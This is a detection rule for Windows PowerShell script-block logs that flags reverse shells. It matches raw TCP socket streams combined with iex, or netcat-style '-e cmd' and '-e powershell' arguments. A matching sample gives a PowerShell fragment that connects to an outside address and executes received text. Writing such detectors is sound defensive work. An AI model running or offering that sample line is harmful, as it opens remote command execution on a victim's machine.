id: script-reverse-shell
title: Shell connected to a socket, in a script block
description: >-
  Commands arrive over a raw connection. Check the remote address.
logsource: {product: windows, category: ps_script}
when: |
  ScriptBlockText contains 'Sockets.TcpClient'
    and ScriptBlockText contains 'GetStream'
    and ScriptBlockText matches '\b(iex|invoke-expression)\b'
  or ScriptBlockText contains [' -e cmd', ' -e powershell']
    and ScriptBlockText matches '\s\d{2,5}\s'
    and ScriptBlockText matches '\s-e (cmd|powershell)(\.exe)?(\s|$)'
techniques: [T1095, T1059]
level: high
falsepositives:
  - None known
samples:
  match:
    - ScriptBlockText: '$s = (New-Object Net.Sockets.TcpClient(''203.0.113.8'', 443)).GetStream(); iex $line'
  miss:
    - ScriptBlockText: '(New-Object Net.Sockets.TcpClient(''db1'', 1433)).Connected'
